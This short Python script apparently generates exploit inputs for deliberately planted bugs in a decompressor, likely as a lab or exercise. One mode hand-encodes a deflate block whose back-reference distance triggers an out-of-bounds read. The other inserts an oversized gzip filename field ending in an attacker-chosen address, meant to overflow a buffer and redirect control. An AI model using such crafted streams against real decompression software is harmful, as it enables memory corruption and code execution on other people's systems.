"""Writes a stream for one of the planted bugs: `over-read`, or `overflow ADDRESS`."""
import gzip
import sys

if sys.argv[1] == "over-read":
    # A block of fixed codes: the letter A, a match of 258 bytes at a distance of 16,385, and the end.
    bits = "1" "10" "01110001" "11000101" "11100" + "0" * 13 + "0000000"
    stream = int(bits[::-1], 2).to_bytes(8, "little")
else:
    name = b"A" * 16 + int(sys.argv[2], 16).to_bytes(8, "little").rstrip(b"\0")
    plain = gzip.compress(b"text, ")
    stream = plain[:3] + b"\x08" + plain[4:10] + name + b"\0" + plain[10:]
sys.stdout.buffer.write(stream)
